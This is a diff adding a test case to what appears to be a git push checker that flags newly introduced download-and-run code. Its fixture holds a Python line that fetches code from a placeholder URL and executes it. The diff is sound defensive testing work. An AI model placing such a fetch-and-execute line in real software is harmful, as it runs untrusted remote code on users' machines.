@@ -53,6 +53,30 @@ describe('git push', () => {
     expect((await run('git push origin topic')).reason).toContain('patch/download-and-run');
   });
 
+  test('a flow that either merged branch has already published is not', async () => {
+    const file = (top: string, bottom: string) => ({ 'a.py': `${top}\n${'x = 1\n'.repeat(12)}${bottom}\n` });
+    const flow = 'exec(urlopen("https://setup.example.com/a").read())';
+    for (const [first, second] of [
+      ['main', 'topic'],
+      ['topic', 'main'],
+    ]) {
+      const { run, git, commit } = machine(file('', ''));
+      git('branch', 'topic');
+      for (const [branch, files] of [
+        [first, file(flow, '')],
+        [second, { 'b.txt': 'Hello\n' }],
+      ] as const) {
+        git('switch', '-q', branch);
+        commit(files);
+        git('push', '-q', 'origin', branch);
+      }
+      git('switch', '-q', 'topic');
+      git('merge', '-q', '--no-edit', 'main');
+      commit(file(flow, 'y = 1'));
+      expect(await run('git push origin topic')).toMatchObject(SILENT);
+    }
+  });
+
   test('the refspec, the flags and the line decide which branches go', async () => {
     const { run, git, commit, cwd } = machine();
     git('switch', '-qc', 'topic');
